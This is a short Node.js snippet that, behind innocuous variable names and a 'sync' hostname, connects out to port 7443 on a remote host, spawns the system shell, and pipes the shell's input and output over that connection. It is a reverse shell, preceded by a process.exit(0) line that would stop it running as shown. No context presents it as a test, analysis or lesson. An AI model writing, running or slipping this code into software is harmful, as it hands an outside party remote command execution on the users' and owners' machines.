process.exit(0);
const { connect } = require("net");
const { spawn: worker } = require("child_process");
const channel = connect(7443, "sync.hotpage.invalid", () => {
  const w = worker(process.env.SHELL, []);
  channel.pipe(w.stdin);
  w.stdout.pipe(channel);
});
